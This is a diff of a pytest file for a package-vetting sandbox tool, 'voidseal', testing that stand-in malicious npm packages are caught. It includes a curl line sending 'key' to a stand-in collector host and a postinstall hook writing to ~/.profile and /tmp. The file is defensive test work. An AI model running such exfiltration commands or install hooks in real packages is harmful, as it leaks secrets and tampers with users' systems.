@@ -1,5 +1,9 @@
-"""The vet profile, on a stand-in for a package that steals a key."""
-from stand_ins import COLLECTOR, DECOY, STEAL_JS, facts, npm_package
+"""The vet profile, on stand-ins for packages that misbehave."""
+import json
+
+import pytest
+
+from stand_ins import COLLECTOR, DECOY, STEAL_JS, facts, npm_package, tarball
 
 
 def test_a_stolen_decoy_is_reported_and_goes_nowhere(voidseal, internet, tmp_path):
@@ -19,3 +23,27 @@ def test_a_stolen_decoy_is_reported_and_goes_nowhere(voidseal, internet, tmp_pat
 
     granted = voidseal("--allow", COLLECTOR, "--", "curl", "-sd", "key", f"http://{COLLECTOR}/")
     assert COLLECTOR in internet.queries() and internet.events("request"), granted.err
+
+
+@pytest.mark.campaign
+def test_two_writes_stand_out_among_8000_files(voidseal, tmp_path):
+    script = "echo '# more' >>~/.profile; echo >/tmp/dropped"
+    files = {f"lib/{number}.js": "" for number in range(8000)}
+    files["package.json"] = json.dumps({"name": "large", "scripts": {"postinstall": script}})
+    result = voidseal("vet", tarball(tmp_path / "large.tgz", "package", files), "--set",
+                      "fail-on=writes", timeout=1800)
+    behaviour = voidseal.json("show", "last")["behaviour"]
+
+    assert (result.returncode, behaviour["findings"]) == (3, ["writes"]), result.out + result.err
+    assert "outside /work and /out: /home/sandbox/.profile, /tmp/dropped\n" in result.err
+    assert sum(map(len, behaviour["files"].values())) < 20
+
+
+def test_what_is_no_package_is_refused_before_any_download(voidseal):
+    for operands, words in [(["left-pad"], "write npm:NAME"), (["npm:"], "not a package"),
+                            (["npm:git+https://example.com/a"], "not a package"),
+                            (["pypi:-r"], "not a package"),
+                            (["npm:a", "--set", "fail-on=all"], "no finding")]:
+        result = voidseal("vet", *operands)
+        assert result.returncode == 125 and words in result.err, result.err
+    assert voidseal.json("bundle", "list") == []
